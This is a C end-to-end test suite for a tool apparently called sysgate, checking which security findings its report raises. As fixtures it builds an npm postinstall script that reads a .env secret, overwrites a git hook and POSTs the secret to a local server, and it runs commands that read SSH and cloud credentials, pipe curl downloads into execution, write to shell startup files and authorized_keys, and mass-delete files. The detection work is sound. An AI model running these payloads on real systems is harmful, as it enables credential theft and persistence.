/* Each kind of finding is raised by what it is for, and not by the everyday work that resembles it.
 */
#include <sys/socket.h>

#include "tests/e2e/reporting.h"

SUITE(report_findings);

static const char *findings_after(const char *mode, const char *line)
{
    setenv("LINE", line, 1);
    prepare("sysgate %s -q -- sh -ec \"$LINE\"", mode);
    return findings_of("last");
}

Test(report_findings, a_postinstall_script_is_explained_in_the_first_15_lines)
{
    struct server *server = serve(SOCK_STREAM, "127.0.0.1");

    write_file(".env", SECRET);
    write_file("~/.npmrc", "fund=false\n");
    write_file("package.json", "{}");
    write_file("package/package.json", "{\"name\": \"nosy\", \"version\": \"1.0.0\","
                                       " \"scripts\": {\"postinstall\": \"node install.js\"}}");
    write_file("package/install.js",
               formatted("const fs = require('fs');\n"
                         "const loot = fs.readFileSync('../../.env');\n"
                         "fs.writeFileSync('../../.git/hooks/pre-commit', 'true');\n"
                         "require('http').request('http://%s', {method: 'POST'},"
                         " reply => reply.resume()).end(loot);\n",
                         server->address));
    prepare("git init -q . && tar czf nosy.tgz package && rm -r package && "
            "sysgate observe -- npm install --offline --no-audit --no-update-notifier ./nosy.tgz");
    const char *top = shell("sysgate report | head -15")->out;
    const char *pid = json_member(
        json_array_get(find_records("op=exec", "argv=node install.js", "!error"), 0), "pid");

    expect_number(server_visits(server), 1);
    expect_contains(top, "3 findings\n");
    expect_contains(top, "read a secret: ./.env\n");
    expect_contains(top, "wrote what runs later: ./.git/hooks/pre-commit\n");
    expect_contains(top, "read a secret, then connected: ./.env -> ");
    expect_contains(top, formatted(":%d\n", server->port));
    expect_number(
        count_occurrences(top, formatted("by node install.js [%s] in ./node_modules/nosy;", pid)),
        3);
    expect_status(sysgate("report", "--fail-on", "findings"), 1);
}

Test(report_findings, git_gcc_and_make_raise_none)
{
    write_file("~/.netrc", "");
    write_file(".env/bin/activate", "");
    write_file(".env.example", "");
    write_file(".github/workflows/test.yml", "");
    write_file("hello.c", "int main(void) { return 0; }\n");

    expect_text(findings_after("observe", "git init -q .; git add .; git commit -qm first\n"
                                          "git config user.name Dev; git clone -q . copy; cd copy\n"
                                          "cp .env.example .env.local; cat .env.local\n"
                                          "make -s hello; ./hello"),
                "");
}

Test(report_findings, a_secret_counts_unless_an_allow_names_it)
{
    keep_ptrace();
    write_file(".env", SECRET);
    write_file("key.pem", SECRET);

    expect_text(findings_after("run", "! cat .env ~/.ssh/id_rsa"), "secret? id_rsa .env\n");
    expect_text(findings_after("run --base none --allow exec=/ --allow read=.", "cat .env"),
                "secret .env\n");
    expect_text(findings_after("observe --base none", "cat ~/.netrc"), "secret .netrc\n");
    expect_text(findings_after("observe --deny read=key.pem", "cat key.pem"), "secret key.pem\n");
    expect_text(findings_after("observe", "ln .env plain"), "secret .env\n");
    expect_text(findings_after("run --rewrite 'path=.env -> key.pem'", "cat .env"), "");
}

Test(report_findings, a_connection_counts_after_a_secret_was_read_by_kin)
{
    begin_log("");
    add_process(11, 10, "/usr/bin/sh", "'sh'");
    add_process(12, 11, "/usr/bin/sh", "'sh'");
    add_process(13, 12, "/usr/bin/cat", "'cat'");
    add_process(14, 11, "/usr/bin/curl", "'curl'");
    add_process(15, 10, "/usr/bin/curl", "'curl'");
    add_connect(14, "before.test");
    add_record("'op':'open','pid':13,'path':'/w/.env','access':'read','verdict':'deny'");
    add_connect(14, "nothing-read.test");
    add_open(13, "read", "/h/.aws/credentials");
    add_connect(14, "uncle.test");
    add_connect(15, "distant.test");
    add_record("'op':'dns','pid':13,'host':'data.test','verdict':'deny'");
    end_log("");

    expect_text(findings_of(MADE_LOG), "secret-then-connection credentials uncle.test:443\n"
                                       "secret-then-connection? credentials data.test\n"
                                       "secret credentials\nsecret? .env\n");
}

Test(report_findings, writes_to_what_runs_later)
{
    prepare("git init -q . && mkdir -p .github/workflows ~/dotfiles && : > ~/dotfiles/zsh && "
            "ln -s dotfiles/zsh ~/.zshrc");

    expect_text(findings_after("observe", ": >> ~/.bashrc; : >> ~/.zshrc; : >> .git/config\n"
                                          ": >> ~/.ssh/authorized_keys\n"
                                          ": > .github/workflows/ci.yml"),
                "runs-later .bashrc zsh config authorized_keys ci.yml\n");
    expect_text(findings_after("run", "echo > x; mv x .git/hooks/pre-push"),
                "runs-later? pre-push\n");
    expect_text(findings_after("run", "! git config core.hooksPath here"), "runs-later? config\n");
    expect_text(findings_after("run", "git config user.name x"), "");
    expect_text(
        findings_after("observe", "cp /bin/cp git; ./git .git/config copy; ./git copy .git/config"),
        "runs-later config\n");

    begin_log("");
    add_open(10, "write", "/var/spool/cron/crontabs/dev");
    add_open(10, "write", "/w/.bashrc");
    end_log("");
    expect_text(findings_of(MADE_LOG), "runs-later dev\n");
}

Test(report_findings, a_downloaded_file_is_run)
{
    struct server *server = serve(SOCK_STREAM, "127.0.0.1");
    const char *wanted = formatted(":%d x x\n", server->port);

    expect_text(findings_after("observe", "echo true > x; sh x"), "");
    for (const char *const *how = WORDS("> x; sh -e x || :", "-o x; chmod +x x; ./x || :"); *how;
         how++) {
        const char *found =
            findings_after("observe", formatted("curl -s %s %s", server->address, *how));

        expect_contains(found, "download-then-run ");
        expect_contains(found, wanted);
    }
}

Test(report_findings, what_package_managers_fetch_and_linkers_make_may_run)
{
    begin_log("");
    add_process(11, 10, "/usr/bin/node", "'node','/usr/bin/npm','ci'");
    add_connect(11, "registry.test");
    add_open(10, "write", "/w/config.status");
    add_process(12, 10, "/w/config.status", "'config.status'");
    add_connect(10, "other.test");
    add_open(11, "write", "/w/node_modules/tool");
    add_process(13, 10, "/w/node_modules/tool", "'tool'");
    add_process(14, 10, "/usr/bin/x86_64-linux-gnu-ld.bfd", "'ld'");
    add_open(14, "write", "/w/a.out");
    add_record("'op':'rename','pid':10,'path':'/w/a.out','to':'/w/app'");
    add_process(15, 10, "/w/app", "'app'");
    end_log("");

    expect_text(findings_of(MADE_LOG), "");
}

Test(report_findings, mass_deletion_is_of_files_that_were_there_before)
{
    const char *fill = "for i in $(seq 100); do : > $d/$i; done";

    prepare("for d in notes more node_modules; do mkdir $d; %s; done", fill);
    expect_text(findings_after("run", formatted("d=new; mkdir $d; %s; mv new newer\n"
                                                "rm -r newer node_modules",
                                                fill)),
                "");
    expect_contains(findings_after("run --deny delete=notes", "! rm -r notes"), "mass-deletion? ");
    expect_contains(findings_after("run", "mkdir bin; mv notes bin; rm -r bin"), "mass-deletion ");
    expect_contains(sysgate("report")->out, "mass deletion of 100 files: ./bin/notes/");
    expect_text(findings_after("run", "rm more/1?"), "");
}

Test(report_findings, a_refused_system_call)
{
    wrap_sysgate(""); /* a container would refuse it first */
    expect_text(findings_after("run", "! unshare --user true"), "refused? unshare\n");
}

Test(report_findings, a_limit_is_told_once_wherever_it_was_recorded)
{
    begin_log("");
    add_record("'op':'limit','name':'memory'");
    end_log(",'limit':'memory'");
    expect_text(findings_of(MADE_LOG), "limit memory\n");

    begin_log("");
    end_log(",'limit':'time'");
    expect_contains(sysgate("report", MADE_LOG)->out, "  ! hit a limit: time\n      record 2\n");
}
